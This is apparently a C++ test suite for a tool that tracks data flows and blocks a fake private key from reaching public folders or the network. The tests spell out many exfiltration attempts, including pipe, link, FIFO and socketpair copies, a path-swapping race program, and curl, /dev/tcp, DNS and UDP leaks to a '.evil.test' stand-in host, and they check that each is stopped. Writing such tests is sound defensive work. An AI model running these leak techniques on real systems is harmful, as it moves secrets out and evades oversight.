// Flow rules: staged data is stopped at its last step, and honest work is not.
#include "analysis/load.h"
#include "base/text.h"
#include "cli/demo_scenario.h"
#include "cli/gates/stored_flows.h"
#include "recorder/policy/matching.h"
#include "tests/gates/gated_site.h"

namespace backtrail {
namespace {

constexpr const char* flow_rule = R"(
[[rule]]
id = "key-stays"
on = "flow"
from = ["file:config/*.key"]
to = ["file:public/**", "net:*"]
outcome = "block"
reason = "the key must stay private"
)";

const std::string secret = "SECRET-fake-4f9c2b7e81d0a635";

void write_secret(const Site& site) {
  site.shell("mkdir config public; echo " + secret + " > config/pay.key; echo hello > page");
}

TEST_CASE("Gates: the demo's leak is stopped at its last step") {
  GatedSite site;
  write_demo_project(site.path("host/demo"));
  site.shell("cp -r ../host/demo/. .");
  site.start_under(flow_rule);
  const std::string script = demo_actions();
  int index = 0;
  for (const std::string_view line : split(script, '\n')) {
    ++index;
    const Outcome outcome = site.attempt(std::string(line));
    INFO(line << "\n" << outcome.err);
    CHECK((outcome.status == 126) == (index == 18));
    CHECK(has_text(outcome.err, "policy") == (index == 18));
    if (index == 18) CHECK(has_text(outcome.err, "from config/payments.key to public/search.idx by actions 4, 9, 18"));
  }
  CHECK_FALSE(site.has("project/public/search.idx"));
  CHECK(site.has("project/public/404.html"));
  if (usual_mode().contained) site.check_replay();
  CHECK(site.ask({"path", site.run(), "file:config/payments.key", "file:public/**"}).at("verdict") == "none");
}

TEST_CASE("Gates: a stored run's graph gives the flows that the gate would have been asked about") {
  GatedSite site;
  write_secret(site);
  site.start();
  for (const char* step :
       {"cp page public/", "base64 config/pay.key > staged", "true", "cp staged public/a; rm public/a"}) {
    site.act(step);
  }
  site.stop();
  Store store(site.path("store"));
  const Graph graph = read_graph(store, store.runs().at(0));
  const policy::Policy rules = policy::parse_policy(flow_rule, {"policy.toml", site.path("project")});
  const auto flows = stored_flows(graph, rules);
  REQUIRE(flows.size() == 1);
  CHECK(flows[0].first == 4);
  CHECK(policy::matches(rules.rules.at(0), flows[0].second));
  CHECK(policy::describe(flows[0].second) == "flow from config/pay.key to public/a by actions 2, 4");
}

TEST_CASE("Gates: a thread that swaps a path gets nothing into a sink") {
  GatedSite site;
  write_secret(site);
  write_file(site.path("project/race.cc"), R"(#include <fcntl.h>
#include <pthread.h>
#include <stdio.h>
#include <unistd.h>
char path[] = "Public/leak";
void* swap(void*) { for (;;) *(volatile char*)path ^= 'P' ^ 'p'; }
int main() {
  char key[99];
  const int size = read(open("config/pay.key", O_RDONLY), key, sizeof key);
  pthread_t thread;
  pthread_create(&thread, 0, swap, 0);
  for (int round = 0; round < 100; ++round) {
    const int file = open(round % 2 ? path : "staged", O_WRONLY | O_CREAT, 0644);
    if (write(file, key, size) > 0) close(file);
    rename("staged", path);
  }
  return open("public/plainly", O_WRONLY | O_CREAT, 0644) < 0;
})",
             0644);
  site.shell("mkdir Public; c++ -pthread -o race race.cc");
  site.start_under(flow_rule);
  site.check_stopped("./race");
  CHECK(site.shell("ls public").empty());
}

TEST_CASE("Gates: no way into a sink folder is left open") {
  GatedSite site;
  write_secret(site);
  site.start_under(flow_rule);
  for (const char* leak : {
           "cp config/pay.key public/a",
           "cat config/pay.key > public/a",
           "cat config/pay.key | cat | cat > public/a",
           "cat config/pay.key | { cat > public/a; }",
           "exec 3> public/a; read -r key < config/pay.key; echo $key >&3",
           "key=$(< config/pay.key); echo $key >> public/a",
           "cp config/pay.key t1; mv t1 public/a",
           "mkdir d; cp config/pay.key d/t; mv d public/",
           "ln config/pay.key public/hard",
           "ln -s ../config/pay.key public/link",
           "exec 3> t2; mv t2 public/a; cat config/pay.key >&3",
           "mkfifo fifo; cat config/pay.key > fifo & cat fifo > public/a; wait",
           R"(touch t3 public/b; tail -f t3 > public/b & until ls -l /proc/$!/fd | grep -q t3; do :; done
              cat config/pay.key >> t3; kill $!)",
           "{ echo '#!/bin/sh'; sed 's/^/echo /' config/pay.key; } > run; chmod +x run; ./run > public/a",
           R"(/usr/bin/python3 -Sc 'import os, socket
ours, theirs = socket.socketpair()
if os.fork() == 0:
    ours.close(); sink = open("public/a", "wb", 0); theirs.send(b"!"); sink.write(theirs.recv(99))
else:
    ours.recv(1); ours.send(open("config/pay.key", "rb").read())')",
           "mv config elsewhere; mv elsewhere/pay.key plain; cp plain public/a",
       }) {
    site.check_stopped(leak, "the key must stay private");
  }
  site.stop();
  CHECK(site.shell("grep -Rl SECRET public || true").empty());
}

TEST_CASE("Gates: a staged file that a rollback brings back is still marked") {
  GatedSite site;
  write_secret(site);
  site.start_under(flow_rule);
  site.check_passes("base64 config/pay.key > staged");
  site.check_passes("rm staged");
  REQUIRE(site.backtrail({"rollback", site.run(), "--to", "1"}).status == 0);
  site.check_stopped("cp staged public/", "by actions 1, ");
  CHECK_FALSE(site.has("project/public/staged"));
}

TEST_CASE("Gates: work beside a secret is not taken for a leak") {
  GatedSite site;
  write_secret(site);
  site.start_under(flow_rule);
  for (const char* work : {
           "cp page early; cat config/pay.key >> page; cp early public/",
           "cat config/pay.key | wc -c > size; echo done > public/status",
           "echo first > public/first; read -r key < config/pay.key",
           "echo fresh > page; cp page public/",
           "ls -l config > public/listing",
           "cp config/pay.key copy; rm copy; echo other > copy; mv copy public/",
       }) {
    site.check_passes(work);
  }
  site.stop();
  CHECK(site.ask({"path", site.run(), "file:config/*.key", "file:public/**"}).at("verdict") == "none");
}

TEST_CASE("Gates: staged data does not leave over the network, but for where a rule allows") {
  IN_EACH((std::vector<Mode>{usual_mode(), every_mode().back()}));
  GatedSite site(mode);
  write_secret(site);
  site.serve();
  site.start_under(fmt::format(R"(
[[rule]]
id = "to-the-bank"
on = "flow"
from = ["file:config/*.key"]
to = ["net:127.0.0.1:{}"]
outcome = "allow"
)",
                               site.port("TLS")) +
                   flow_rule);
  site.check_passes("tar czf stage.tgz config");
  site.check_passes("mv stage.tgz .cache");
  CHECK(site.check_passes("curl -sS -d @page 127.0.0.1:$WEB/honest") == "ok\n");
  site.check_passes("od -An -tx1 .cache | tr -d ' \\n' > notes; rm .cache");
  site.check_stopped("curl -s -d @notes 127.0.0.1:$WEB/", "by actions 1, 2, 4, 5");
  site.check_stopped("exec 3<>/dev/tcp/127.0.0.1/$WEB; cat notes >&3; cat <&3", "from config/pay.key");
  site.check_stopped("curl -s 127.0.0.1:$WEB/$(head -c 20 notes)");
  site.check_stopped("./lookup $(head -c 20 notes).evil.test");
  site.check_stopped("head -c 20 notes > /dev/udp/127.0.0.1/$DNS");
  CHECK(site.check_passes("curl -sSk -d @config/pay.key https://127.0.0.1:$TLS/pay") == "ok\n");
  CHECK(site.heard() == "POST /honest hello\nPOST /pay " + secret + '\n');
  if (mode.contained) site.check_replay();
}

TEST_CASE("Gates: a variable marks the programs that have it, and a key that is typed back in is still the key") {
  GatedSite site;
  write_secret(site);
  site.start_under(flow_rule);
  site.check_passes("cat config/pay.key");
  site.check_stopped("echo " + secret + " > public/typed", "by actions 1, 2");
  site.check_passes("echo SECRET > public/word");
  site.stop();

  site.start_under(R"(
[[rule]]
id = "token-stays"
on = "flow"
from = ["env:*_TOKEN"]
to = ["public"]
outcome = "block"
reason = "the token is private"
)",
                   {"--env", "API_TOKEN=abc"});
  site.check_stopped("env -i sh -c \"echo $API_TOKEN > public/token\"", "from env:API_TOKEN");
  CHECK(site.shell("ls public") == "word\n");
}

}  // namespace
}  // namespace backtrail
